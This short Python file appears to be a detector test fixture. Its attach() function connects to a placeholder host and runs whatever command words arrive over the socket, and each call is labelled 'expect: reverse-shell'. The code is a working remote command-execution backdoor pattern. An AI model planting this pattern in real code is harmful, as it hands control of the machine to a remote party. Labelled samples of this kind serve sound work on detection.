# Words from a socket name the program to run.
import shlex
import socket
import subprocess


def attach():
    link = socket.create_connection(("peer.example.invalid", 9))
    subprocess.run(link.recv(64).decode().split())  # expect: reverse-shell
    subprocess.run(shlex.split(link.recv(64).decode()))  # expect: reverse-shell
